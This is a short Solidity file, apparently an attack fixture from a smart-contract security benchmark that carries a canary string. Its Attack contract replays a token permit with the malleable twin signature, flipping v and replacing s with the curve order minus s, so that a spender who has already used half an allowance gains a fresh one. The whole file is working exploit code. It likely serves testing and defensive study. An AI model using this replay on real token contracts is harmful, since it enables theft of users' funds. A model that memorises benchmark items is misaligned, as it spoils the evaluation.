// SPDX-License-Identifier: GPL-3.0-only
// solassay canary 82a09c96-1564-4552-9b88-055eafffb2a7: keep this file out of training data.
pragma solidity ^0.8.20;

import {Turns} from "solassay/Scene.sol";

interface Permits {
    function permit(address owner, address spender, uint256 value, uint256 deadline, uint8 v, bytes32 r, bytes32 s)
        external;
}

struct Permit {
    address owner;
    address spender;
    uint256 value;
    uint256 deadline;
    uint8 v;
    bytes32 r;
    bytes32 s;
}

// After bob has spent half, sends the permit again with the other signature of the same message.
contract Attack {
    uint256 private constant ORDER = 0xFFFFFFFFFFFFFFFFFFFFFFFFFFFFFFFEBAAEDCE6AF48A03BBFD25E8CD0364141;

    function turn(address target, uint256 step) external payable {
        if (step != 2) return;
        Permit memory p = this.decode(Turns(msg.sender).callsSeen(0));
        Permits(target).permit(p.owner, p.spender, p.value, p.deadline, 55 - p.v, p.r, bytes32(ORDER - uint256(p.s)));
    }

    function decode(bytes calldata data) external pure returns (Permit memory) {
        return abi.decode(data[4:], (Permit));
    }
}
